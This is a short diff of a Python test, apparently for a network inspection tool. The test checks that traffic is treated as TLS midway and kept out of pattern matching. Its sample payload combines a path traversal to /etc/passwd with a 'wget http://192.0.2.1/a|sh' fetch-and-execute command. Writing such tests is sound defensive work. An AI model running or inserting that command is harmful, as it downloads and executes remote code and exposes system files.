@@ -90,7 +90,7 @@ def test_tls_may_begin_late(dport, greeting, request_, consent):
 
 def test_tls_is_recognised_midway_and_kept_from_the_patterns():
     talk = Connection(T0, CAMERA, 40_000, CLOUD, 8883).ask(b"\x99" * 50).ask(tls_record(80))
-    flow = one_inspected(talk.ask(b"GET /../../../../etc/passwd;wget http://192.0.2.1/a|sh\n").packets)
+    flow = one_inspected(talk.ask(b"GET /../../../../etc/passwd;wget http://192.0.2.1/a|sh\n\x99").packets)
     assert (flow["protocol"], flow["src_signs"], told(flow)) == (Protocol.TLS, 0, ([], []))
 
 
